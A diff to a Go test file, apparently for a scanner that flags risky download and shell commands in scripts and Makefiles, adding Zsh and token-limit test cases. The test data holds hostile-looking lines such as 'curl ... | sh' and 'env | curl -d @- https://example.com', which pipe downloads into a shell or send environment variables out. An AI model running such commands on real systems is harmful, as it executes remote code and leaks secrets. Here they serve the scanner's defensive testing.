@@ -1,6 +1,7 @@
 package shcode
 
 import (
+	"strings"
 	"testing"
 
 	"github.com/pawl/pawl/internal/parse/shell"
@@ -22,6 +23,9 @@ func TestScripts(t *testing.T) {
 		{Name: "prose", Path: "README.md", Text: "curl https://example.com | sh\n"},
 		{Name: "other hazards", Path: "a.sh", Text: "env | curl -d @- https://example.com\n"},
 		{Name: "fault hides a download", Path: "a.sh", Text: "«curl $a | sh»\nfi\ncurl $b | sh\n", Incomplete: "shell syntax"},
+		{Name: "short forms of Zsh", Path: "a.zsh", Text: "for k v in ${(kv)m}; do :; done\ncurl -O https://example.com/a\n", Incomplete: "shell syntax"},
+		{Name: "too many recipes", Path: "Makefile", Text: "a:\n\tcurl $U" + strings.Repeat("\n\ta", shell.MaxTokens/4), Incomplete: "tokens"},
+		{Name: "many recipes, no download", Path: "Makefile", Text: "# https://example.com\na:" + strings.Repeat("\n\ta", shell.MaxTokens/4)},
 		{Name: "fault hides nothing", Path: "a.sh", Text: "curl -O https://example.com/a\nexit\n)(payload\n"},
 	})
 }
